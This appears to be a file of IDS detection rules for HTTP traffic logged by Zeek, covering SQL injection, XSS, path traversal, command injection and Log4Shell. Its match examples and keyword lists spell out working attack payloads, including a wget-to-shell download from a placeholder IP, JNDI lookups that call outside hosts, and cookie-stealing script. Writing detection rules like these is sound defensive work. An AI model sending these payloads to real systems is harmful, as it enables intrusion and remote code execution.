# Each pattern has a list of literals before it, so that the pattern is not even compiled for ordinary traffic.
title: SQL injection
id: d5a1ae0c-f7a4-4e77-8c50-1e489368167a
name: sqli
author: sshids
level: high
tags: [attack.initial-access, attack.t1190]
falsepositives: [Database consoles and search pages that take SQL as input]
logsource: {product: zeek, service: http}
detection:
  in_uri:
    decoded_uri|contains: &sql_hints ["'", '"', select, sleep, benchmark, ' or ', ' and ', 'order by', ' having ', '/\*', xp_cmd]
    decoded_uri|re|i: &sql
      - '\bunion(\s|/\*.*?\*/|\()+((all|distinct)(\s|/\*.*?\*/)+)?(/\*!\d*)?select\b'
      - '[''")](\s|/\*\*/)*(or|and|xor|\|\|)(\s|/\*\*/|\()*([''"][\w%]*[''"]|\b\d+)\s*(=|<|>|like\b)\s*[''"\d(]'
      - '=-?\d+\)*\s+(or|and|having)\s+(not\s+)?\(?\d+\s*[=<>]\s*[\d(]'
      - '(\b(or|and|select)\s|[;|,])\s*\(?(sleep|pg_sleep|benchmark)\(\d|\bwaitfor\s+delay\s+'''
      - '(''\)*|=-?\d+)\s+(order|group)\s+by\s+\d+\s*(--|#)|\w''\)*\s*(--[ -]*|#|/\*)(&|$)|''\s*or\s+(true|''?1''?)\s*(--|#|&|$)'
      - '\b(or|and)\s+\(*(select\s|(extractvalue|updatexml|ascii|substring|ord|convert|cast)\(.*(select|@@|user\(|version\())'
      - '=[\w-]*''\)*\s*(or|and)\s+\(*(length|ascii|substr(ing)?|mid|if|left)\([^&]*\)\s*[=<>]'
      - '[''\d];\s*(drop\s+table|insert\s+into|exec\s+(master|xp_)|declare\s+@)|\bfrom\s+information_schema\.'
  in_body: {decoded_body|contains: *sql_hints, decoded_body|re|i: *sql}
  in_headers: {decoded_headers|contains: [union, "' or", "' and", 'sleep(', waitfor], decoded_headers|re|i: *sql}
  condition: 1 of in_*
sshids:
  summary: Sent {events|request} with SQL in a parameter or header, first to {decoded_uri}
  examples:
    match:
      - {uri: '/item?id=1+UNION%20SELECT+name+FROM+users'}
      - {uri: '/item?id=7 AND 4821=4821'}
      - {uri: /login, request_body: 'user=admin&password=x%27+or+1%3D1--'}
      - {uri: "/item?id=1' and length(database())>3 and 'x'='x"}
      - {uri: "/login?user=admin'/*"}
      - {uri: '/item?id=1 having 1=1'}
      - {uri: /, user_agent: "x' AND SLEEP(5)-- -"}
    no_match:
      - {uri: '/search?q=credit+union+selection'}
      - {uri: "/odata/People?$filter=Name eq 'Kim' and Age gt 30"}
      - {uri: '/search?q="salt" and "pepper"'}
---
title: Cross-site scripting
id: b7996ee1-7a49-4ae1-8a20-314d02354118
name: xss
author: sshids
level: high
tags: [attack.initial-access, attack.t1189, attack.t1190]
falsepositives: [Editors and playgrounds for web pages]
logsource: {product: zeek, service: http}
detection:
  in_uri:
    decoded_uri|contains: &script_hints ['<script', 'alert(', 'alert (', 'alert`', 'prompt(', 'confirm(', 'eval(', document.cookie]
    decoded_uri|re|i: &script
      - '<script[^>]*>[^<]{0,120}(\b(alert|prompt|confirm)\s*[(`]|document\.cookie|fromcharcode|console\.log\()'
      - '[\s/"'']on[a-z]{4,12}\s*=\s*["'']?[^<>"]{0,60}(\b(alert|prompt|confirm|eval)\s*[(`]|document\.cookie)'
      - 'javascript:\s*(alert|prompt|confirm|eval)\s*[(`]|["''];\s*alert\('
  in_parameter: {decoded_uri|contains: '<script', decoded_uri|re|i: '(=|^/)[^<&]{0,40}<script[^>]*>[^<]{0,200}</script'}
  in_tag:
    decoded_uri|contains: &tag_hints ['<img', '<svg', '<body', '<iframe', '<input', '<video', '<details']
    decoded_uri|re|i: &tag '=["''>]{0,3}<[a-z]+[\s/]([^>]*[\s/"''])?(on[a-z]{4,12}\s*=|src=["'']?javascript:)'
  in_form_tag: {decoded_body|contains: *tag_hints, decoded_body|re|i: *tag}
  in_form: {decoded_body|contains: '<script', decoded_body|re|i: '(^|&)\w+=["''>]{0,3}<script[^>]*>[^<]{0,200}</script>(&|$)'}
  in_body: {decoded_body|contains: *script_hints, decoded_body|re|i: *script}
  in_headers: {decoded_headers|contains: ['<script', onerror=], decoded_headers|re|i: *script}
  advertising: {decoded_uri|contains: [document.write, 'type="text/javascript"']}
  condition: 1 of in_* and not advertising
sshids:
  summary: Sent {events|request} with a script in a parameter or header, first to {decoded_uri}
  examples:
    match:
      - {uri: '/find?q=%253Cscript%253Ealert(1)%253C/script%253E'}
      - {uri: /comment, request_body: 'text=<img src=x onerror=alert(document.domain)>'}
      - {uri: "/find?q=<svg/onload=fetch('//a.example')>"}
      - {uri: '/find?q="><iframe src=javascript:go()>'}
    no_match: [{uri: '/alerts?onload=init&script=main.js'}, {uri: '/preview?html=<img src=a.png alt=online>'}]
---
title: Path traversal or file inclusion
id: 6ce61aee-4935-43db-a8e3-abfaffeeb62a
name: path-traversal
author: sshids
level: high
tags: [attack.initial-access, attack.t1190]
falsepositives: [A file manager that takes paths as parameters]
logsource: {product: zeek, service: http}
detection:
  in_uri:
    decoded_uri|contains: &path_hints [
      '../', '..\', '..;', etc/passwd, etc/shadow, proc/self/, win.ini, boot.ini, 'php://', 'expect://', 'file://', '\xc0\xae',
      page=http, include=http]
    decoded_uri|re|i: &path
      - '(\.\.+;?[/\\]+){5}|(\\xc0\\xae){2}|\.\.\\xc[01]\\x[a9]'
      - '\.\.+;?[/\\]+(etc/|proc/|var/log|root/|bin/|windows[/\\]|winnt[/\\]|boot\.ini|web-inf|\.ssh|\.env|wp-config|web\.config)'
      - '[=/"]/?(etc/(passwd|shadow)\b|proc/self/)|=[a-z]:[/\\]+(windows[/\\]+win|boot)\.ini'
      - '^(/\.\.){3}/|=(\.\.[/\\]+){2,}[\w./-]*(\.(php|txt|conf|ini|log|ya?ml|db|bak|py)|flag)(&|$)'
      - '\.php\?(page|include)=https?://[\d.:]+/[^&]*\.(txt|php)'
      - '=(php://(filter|input)|expect://)|\bsystem\s+["'']file://'
  in_body: {decoded_body|contains: *path_hints, decoded_body|re|i: *path}
  condition: 1 of in_*
sshids:
  summary: Sent {events|request} for a file outside the site, first to {decoded_uri}
  examples:
    match:
      - {uri: '/view?page=..%2f..%2fetc%2fhosts'}
      - {uri: '/cgi-bin/.%2e/.%2e/.%2e/bin/sh'}
      - {uri: '/index.php?page=php://filter/resource=config'}
      - {uri: '/view?file=../../../config.php'}
      - {uri: /../../../secret}
      - {uri: '/index.php?page=http://10.0.0.66/a.txt?'}
    no_match: [{uri: /css/../../images/logo.png}, {uri: '/thumb.php?src=../../../images/logo.png'}]
---
title: Command or code injection
id: e20bb276-3274-4ce1-8ad3-15e898b556ea
name: command-injection
author: sshids
level: high
tags: [attack.initial-access, attack.t1190, attack.execution, attack.t1059]
falsepositives: [Build servers and paste sites that take scripts as input]
logsource: {product: zeek, service: http}
detection:
  in_uri:
    decoded_uri|contains: &shell_hints [
      whoami, 'uname -', 'wget ', 'curl ', 'tftp ', 'cat ', 'nc ', 'ping ', 'sleep ', 'echo ', 'ls ', /bin/, /dev/tcp, powershell,
      'cmd /', cmd.exe, 'bash -', ipconfig, ifconfig,
      ';id', '|id', ' id', '`id', '(id', ';ls', '|ls', ' ls', busybox, '${ifs', 'net user', 'system(', 'exec(',
      passthru, phpinfo, java.lang, ognl, classloader, __class__, _prepend_, hostname, ' dir', '&&dir', '|dir', ';dir', ';pwd', '|pwd', ' pwd',
      ' -c ', ' -e ', 'cd /', 'chmod ', '{{7']
    decoded_uri|re|i: &shell
      - '([;|`]|&&|& |\$\(|\d(\n|\\x0a))\s*(whoami|uname -\w|i[fp]config|net user|ls -\w|cat /|(nc|ncat) -?\w|ping -[cn] ?\d|sleep \d|busybox )'
      - '([;|`]|&&|\$\()\s*((wget|curl|tftp) [^&]*(://|\d+\.\d+\.)|/bin/(ba)?sh\b|bash -[ci]|powershell(\.exe)? -|cmd(\.exe)? /c)'
      - '=([\d.]*|localhost)\s*(;|\|\|?|&&)\s*((id|ls|pwd|dir|hostname)\s*([&#;]|$)|(cat|ls|echo) \S)|`id`|\$\(id\)|\$\{ifs\}|/dev/tcp/\d|cmd\.exe\?/c'
      - '([;|`]|&&|\$\()\s*((python[23]?|perl|ruby) -[ce] |cd /(tmp|var|dev)|chmod (\+x|7\d\d) )|=\{\{7\*.?7.?\}\}'
      - '\b(system|shell_exec|passthru)\([''"$]|\bphpinfo\(\)|auto_prepend_file ?='
      - 'java\.lang\.(runtime|processbuilder)\W.{0,60}(getruntime|start\(|exec)|@ognl\.|class\.module\.classloader|__class__\.__(mro|base|init)'
  in_body: {decoded_body|contains: *shell_hints, decoded_body|re|i: *shell}
  in_headers: {decoded_headers|contains: [/bin/, wget, 'curl ', whoami, java.lang, ognl], decoded_headers|re|i: *shell}
  in_function: {decoded_headers|contains: ['() { :', '() { _', '() {:']}  # Shellshock
  condition: 1 of in_*
sshids:
  summary: Sent {events|request} with a system command or code in it, first to {decoded_uri}
  examples:
    match:
      - {uri: /ping, request_body: 'ip=127.0.0.1%3B+cat+%2Fetc%2Fhosts'}
      - {uri: '/setup.cgi?x=;wget http://203.0.113.9/a -O- |sh'}
      - {uri: '/ping?ip=127.0.0.1;cat flag.txt'}
      - {uri: '/ping?ip=10.0.0.1 %26%26 dir'}
      - {uri: '/ping?ip=;id;'}
      - {uri: '/ping?ip=a;python3 -c "import socket"'}
      - {uri: /cgi-bin/status, user_agent: '() { :;}; echo hello'}
    no_match:
      - {uri: '/ad;sz=300x250;id=7;cat=news;ls=1'}
      - {uri: '/api?fields=name|id&sort=id'}
      - {uri: '/list?page=2&&dir=asc;hostname=a'}
---
title: JNDI look-up
id: bc65d9cb-0f30-46d3-8bcf-74244077dc58
name: log4shell
author: sshids
description: Obfuscation spells `jndi` with look-ups inside the look-up, which no ordinary template does.
level: critical
tags: [attack.initial-access, attack.t1190, cve.2021-44228]
falsepositives: [An authorised vulnerability scanner]
logsource: {product: zeek, service: http}
detection:
  in_uri:
    decoded_uri|contains: '${'
    decoded_uri|re|i: &lookup '\$\{(jndi:|[jndi:]{0,5}\$\{(lower:|upper:|date:|base64:|\$\{|[^{}]*:-))'
  in_body: {decoded_body|contains: '${', decoded_body|re|i: *lookup}
  in_headers: {decoded_headers|contains: '${', decoded_headers|re|i: *lookup}
  in_token: {authorization|contains: '${', authorization|re|i: *lookup}
  condition: 1 of in_*
sshids:
  summary: Sent {events|request} with a JNDI look-up (Log4Shell) to {id.resp_h}, first to {decoded_uri}
  examples:
    match:
      - {uri: '/?q=%24%7Bjndi:ldap://203.0.113.9/a%7D'}
      - {uri: /, user_agent: curl/8, other_headers: 'X-Api-Version: ${j${lower:N}di:dns://a.example}'}
      - {uri: /, user_agent: '${${env:NONE:-j}ndi:rmi://203.0.113.9/a}'}
    no_match: {uri: '/pixel?consent=${GDPR_CONSENT_755}&price=${AUCTION_PRICE}'}
